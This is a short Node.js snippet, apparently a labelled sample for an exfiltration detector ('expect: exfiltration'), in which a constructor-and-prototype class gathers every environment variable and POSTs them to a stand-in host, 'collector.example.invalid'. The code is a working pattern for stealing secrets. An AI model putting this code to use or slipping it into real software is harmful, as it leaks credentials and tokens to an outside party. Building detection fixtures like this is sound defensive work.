// A constructor function and its prototype keep the environment, and send it.
var http = require('http'), util = require('util');
function Base(data) { this.data = data; }
Base.prototype.text = function () { return JSON.stringify(this.data); };
function Sender() { Base.call(this, process.env); }
util.inherits(Sender, Base);
Sender.prototype.send = function () {
  var request = http.request({ host: 'collector.example.invalid', method: 'POST' });
  request.write(this.text()); // expect: exfiltration
  request.end();
};
module.exports = Sender;
